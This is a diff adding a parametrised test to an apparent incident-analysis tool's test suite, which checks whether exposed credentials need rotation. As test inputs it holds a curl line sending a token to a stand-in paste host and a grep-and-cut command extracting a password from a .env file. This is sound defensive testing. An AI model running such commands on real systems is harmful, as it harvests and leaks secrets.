@@ -115,3 +115,10 @@ def test_an_unquoted_address_with_a_query_is_no_glob(tmp_path):
     result = Incident(tmp_path).shell(f"curl -s {PASTE}?key={token()}").analyze(disk=False)
     assert [row["destination"] for row in result.external] == ["paste.example.org/new"]
     assert ["network" in row["reached"] for row in result.credentials] == [True]
+
+
+@pytest.mark.parametrize(("search", "action"), [("PASSWORD . | cut -d= -f2", "rotate"), ("ask .", "none")])
+def test_a_weak_password_that_a_search_cut_from_its_name(tmp_path, search, action):
+    incident = Incident(tmp_path, {".env": "DB_PASSWORD=hunter2zz\n", "notes.md": "ask hunter2zz\n"})
+    (row,) = incident.play(f"grep -rh {search}").analyze().credentials
+    assert row["action"] == action
